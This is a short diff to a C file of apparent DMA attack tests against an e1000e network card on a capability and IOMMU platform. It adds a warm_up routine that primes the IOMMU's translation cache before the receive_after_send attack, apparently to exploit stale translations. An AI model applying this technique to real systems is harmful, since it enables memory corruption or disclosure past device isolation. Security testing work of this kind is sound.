@@ -55,6 +55,18 @@ ATTACK(write_after_send)
 	morello_store64(bytes_of(&request), 0, ~aim->value);
 }
 
+/* Has the card read from @address, so that the IOMMU caches the translation. */
+static void warm_up(const struct aim *aim, uint64_t address)
+{
+	capio_write64(need(aim, "TXD_ADDRESS"), 0, address);
+	describe_frame(aim, 0, ETH_ZLEN,
+		       E1000E_TXD_COMMAND_EOP | E1000E_TXD_COMMAND_RS);
+	move_tail(aim, 1);
+	while (!(capio_read8(need(aim, "TXD_STATUS"), 0) &
+		 E1000E_TXD_STATUS_DD))
+		capio_relax();
+}
+
 /* Leaves a descriptor pointing at the request, for the next frame to land on. */
 ATTACK(receive_after_send)
 {
@@ -64,6 +76,7 @@ ATTACK(receive_after_send)
 	MUST(!capio_buffers_bind(self, aim->device));
 	MUST(!capio_buffer_lend(self, &request, 1));
 	descriptor.value = capio_buffer_device_address(self, &request);
+	warm_up(aim, descriptor.value);
 	send_request(aim, &request);
 	receive_at_address(&descriptor);
 }
